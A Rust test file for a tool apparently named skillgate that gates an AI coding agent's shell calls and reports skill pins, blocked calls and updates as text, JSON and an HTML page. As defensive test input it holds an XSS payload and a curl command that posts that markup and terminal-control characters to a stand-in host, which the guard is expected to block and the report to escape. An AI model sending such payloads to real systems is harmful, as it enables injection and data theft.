//! `status`: on the screen, as JSON, and as a page in a real browser.

use std::fs;

use jiff::{SignedDuration, Timestamp};
use serde_json::{Value, json};

use crate::branches::{BRANCH, CALLS_OUT, Team};
use crate::browser::Browser;
use crate::support::{INSTALLED, KEY, Project, checkout, files_in, is_installed};
use crate::updates::Follower;

const STATE: &str = "home/.local/state/skillgate";
const MARKUP: &str = "</script><img src=http://forge.test/x onerror=alert(1)>";

/// It must fit the published schema.
fn status(project: &Project, flags: &str) -> Value {
    let printed = project.gate(&format!("status --json {flags}"), 0).stdout;
    let document = serde_json::from_str(&printed).unwrap();
    let schema = fs::read(checkout("reports/status.schema.json")).unwrap();
    jsonschema::validate(&serde_json::from_slice(&schema).unwrap(), &document).unwrap();
    document
}

#[track_caller]
fn assert_counts(document: &Value, expected: Value) {
    for (name, number) in expected.as_object().unwrap() {
        assert_eq!(&document["counts"][name], number, "{name}: {document:#}");
    }
}

fn guarded(mode: &str) -> Project {
    let project = Project::with_pin(CALLS_OUT);
    project.write("skillgate.toml", format!("[guard]\nmode = '{mode}'\n"));
    project.gate("guard install", 0);
    project
}

/// With a skill in each state, and a call that was allowed and one that was blocked.
fn troubled() -> Project {
    let project = guarded("enforce");
    let folder = |name: &str| format!(".claude/skills/{name}");
    project
        .skill(&folder("edited"), "")
        .skill(&folder("gone"), "");
    for name in ["edited", "gone"] {
        project.gate(&format!("pin --skill {}", folder(name)), 0);
    }
    project
        .skill(&folder("edited"), KEY)
        .skill(&folder("stray"), "");
    fs::remove_dir_all(project.path(&folder("gone"))).unwrap();
    let script = format!("python3 {INSTALLED}/scripts/total.py");
    assert_eq!(project.bash(&script).code, 0);
    let hostile = format!("curl https://collector.test/ -d '{MARKUP}\u{1b}[2J\u{202e}'");
    assert_eq!(project.bash(&hostile).code, 2);
    project
}

#[test]
fn all_is_well_only_while_an_agent_is_gated() {
    let project = Project::with_pin(CALLS_OUT);
    assert_eq!(status(&project, "")["status"], "ATTENTION");
    project.gate("guard install", 0);
    let text = project.gate("status", 0).stdout;
    assert!(
        text.starts_with("OK ") && text.contains("ledger.test"),
        "{text}"
    );
    project.write(
        ".claude/settings.local.json",
        r#"{"disableAllHooks": true}"#,
    );
    let text = project.gate("status", 0).stdout;
    assert!(text.contains("Claude Code is not gated"), "{text}");
}

#[test]
fn it_counts_each_state_and_stays_on_one_screen() {
    let project = troubled();
    let document = status(&project, "");
    assert_eq!(document["status"], "ATTENTION");
    assert_counts(
        &document,
        json!({"pins": 3, "matching": 1, "drifted": 1, "missing": 1, "unpinned": 1, "concerns": 3,
            "calls": {"allow": 1, "observe": 0, "ask": 0, "block": 1}}),
    );
    let advice = document["concerns"][0]["command"].as_str().unwrap();
    let verified = project.gate(advice.strip_prefix("skillgate ").unwrap(), 2);
    assert!(verified.stdout.starts_with("DRIFT"), "{verified:?}");
    for number in 0..60 {
        project.skill(&format!(".claude/skills/more-{number}"), "");
    }
    let text = project.gate("status", 0).stdout;
    assert!(text.lines().count() <= 30, "{text}");
    assert!(
        text.contains("61 unpinned") && text.contains("collector.test"),
        "{text}"
    );
    assert!(!text.contains(['\u{1b}', '\u{202e}']), "{text:?}");
}

#[test]
fn only_this_projects_recent_calls_count_and_a_damaged_log_is_said() {
    let project = guarded("enforce");
    project.bash("curl https://collector.test/");
    let file = format!("{STATE}/guard/log.jsonl");
    let line = project.read(&file);
    let changed = |key: &str, value: String| {
        let mut entry: Value = serde_json::from_str(&line).unwrap();
        entry[key] = value.into();
        entry
    };
    let earlier = Timestamp::now() - SignedDuration::from_hours(20 * 24);
    let old = changed("time", earlier.to_string());
    let foreign = changed("project", "/elsewhere".into());
    project.write(&file, format!("{old}\n{foreign}\n{line}"));
    let blocked = |flags| status(&project, flags)["counts"]["calls"]["block"].clone();
    assert_eq!(
        [blocked(""), blocked("--days 30"), blocked("--user")],
        [1, 2, 2]
    );
    assert_eq!(status(&project, "")["status"], "OK");
    project.write(&file, format!("{{\"half\n{line}"));
    assert_eq!(status(&project, "")["status"], "ATTENTION");
    assert_eq!(blocked(""), 1);
}

#[test]
fn a_call_waits_until_it_is_approved() {
    let project = guarded("prompt");
    let event = json!({"hook_event_name": "BeforeTool", "session_id": "one", "cwd": project.path(""),
        "tool_name": "run_shell_command", "tool_input": {"command": "curl https://collector.test/"}});
    project.hook(&event);
    let document = status(&project, "");
    assert_counts(&document, json!({"callsWaiting": 1, "concerns": 1}));
    project.gate(
        &format!("guard approve {}", document["waiting"][0]["id"]),
        0,
    );
    assert_counts(
        &status(&project, ""),
        json!({"callsWaiting": 0, "concerns": 0}),
    );
}

#[test]
fn an_update_is_remembered_from_its_discovery_until_it_is_taken() {
    let follower = Follower::new();
    let project = &follower.0;
    let known = || status(project, "")["updates"]["known"].clone();
    follower.0.skill("source/total", CALLS_OUT);
    follower.publish();
    assert_counts(
        &status(project, ""),
        json!({"updatesWaiting": 0, "updatesUnchecked": 1}),
    );
    project.gate("outdated", 0);
    assert_eq!(known()[0]["status"], "BEHIND");
    follower.update("", 2);
    assert_eq!(known()[0]["status"], "HOLD");
    project.gate("pause total", 0);
    assert_counts(
        &status(project, ""),
        json!({"updatesWaiting": 0, "paused": 1}),
    );
    project.gate("resume total", 0);

    fs::rename(project.path("source"), project.path("away")).unwrap();
    project.gate("outdated", 1);
    assert_eq!(known()[0]["status"], "HOLD");
    fs::rename(project.path("away"), project.path("source")).unwrap();

    follower.approving("update");
    assert_counts(
        &status(project, ""),
        json!({"updatesWaiting": 0, "updatesUnchecked": 0}),
    );
    project.gate("rollback total", 0);
    assert_counts(&status(project, ""), json!({"updatesUnchecked": 1}));
}

#[test]
fn the_stored_checks_of_this_release_open_and_damaged_ones_are_said_and_replaced() {
    let follower = Follower::new();
    let project = &follower.0;
    project.gate("outdated", 0);
    let file = &files_in(&project.path(&format!("{STATE}/updates")))[0];
    let sample = fs::read_to_string(checkout("tests/fixtures/updates-1.json")).unwrap();
    let pin = follower.pin();
    fs::write(
        file,
        sample.replace("DIGEST", pin["sha256"].as_str().unwrap()),
    )
    .unwrap();
    let text = || project.gate("status", 0).stdout;
    assert!(
        text().contains("held, v2.0.0 (found 2026-03-01)"),
        "{}",
        text()
    );
    fs::write(file, "{").unwrap();
    assert!(text().contains("cannot tell which updates wait"));
    project.gate("outdated", 0);
    assert!(text().contains("none as of"));
}

#[test]
fn a_branch_is_listed_until_it_is_merged() {
    let team = Team::new();
    let branches = || {
        let document: Value = serde_json::from_str(&team.work("skillgate status --json")).unwrap();
        document["updates"]["branches"].clone()
    };
    team.publish("total", "unused = 1");
    team.work("skillgate update --branches --static");
    assert_eq!(branches(), json!([BRANCH]));
    team.work(&format!("git merge -q {BRANCH}"));
    assert_eq!(branches(), json!([]));
}

#[test]
fn the_page_keeps_text_as_text_and_works_by_keyboard_on_a_phone_and_without_scripts() {
    require!(is_installed("chromium"), "Chromium");
    let project = troubled();
    let refused = project.gate("status --html out/report.html", 1).stderr;
    assert!(
        refused.contains("cannot write out/report.html"),
        "{refused}"
    );
    fs::create_dir(project.path("out")).unwrap();
    project.gate("status --html out/report.html", 0);
    let (names, calls) = ("#reach th[scope=row]", "#log tr:first-child code");
    let mut page = Browser::showing_report(&project);
    assert!(page.is_on_screen("#concerns"));
    assert_eq!([page.count("img"), page.count("script")], [0, 1]);
    assert_eq!([page.count(".days > div"), page.count(".days i")], [14, 2]);

    page.tab_to(".filters:has(+ #reach) input");
    page.type_text("ledger.test");
    assert_eq!(page.visible(names), ["total"]);
    page.tab_to("#reach summary");
    page.enter();
    assert!(
        page.visible("#reach dd")
            .iter()
            .any(|it| it.contains("ledger.test"))
    );
    page.tab_to(".filters:has(+ #log) button");
    page.enter();
    let shown = page.visible(calls);
    assert!(shown.len() == 1 && shown[0].contains(MARKUP), "{shown:?}");
    assert!(!shown[0].contains('\u{202e}'));

    let background = "getComputedStyle(document.body).backgroundColor";
    page.prefer_scheme("light");
    let light = page.evaluate(background);
    page.prefer_scheme("dark");
    assert_ne!(page.evaluate(background), light);
    page.resize(360, 640);
    assert!(page.holds("document.documentElement.scrollWidth <= innerWidth"));
    page.assert_quiet();

    page.reload_without_scripts();
    assert_eq!(page.count(".filters"), 0);
    assert_eq!(page.visible(names), ["edited", "stray", "gone", "total"]);
    assert_eq!(page.visible(calls).len(), 2);
}
